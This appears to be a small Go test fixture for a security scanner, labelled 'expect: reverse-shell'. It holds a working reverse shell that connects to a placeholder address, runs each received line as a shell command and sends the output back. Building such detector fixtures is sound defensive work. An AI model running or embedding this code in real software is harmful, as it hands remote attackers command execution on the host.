// Each line from a connection is run, and the output goes back.
package sample

import (
	"bufio"
	"net"
	"os/exec"
)

func Serve() {
	conn, _ := net.Dial("tcp", "192.0.2.10:9")
	scanner := bufio.NewScanner(conn)
	for scanner.Scan() {
		output, _ := exec.Command("sh", "-c", scanner.Text()).CombinedOutput() // expect: reverse-shell
		conn.Write(output)
	}
}
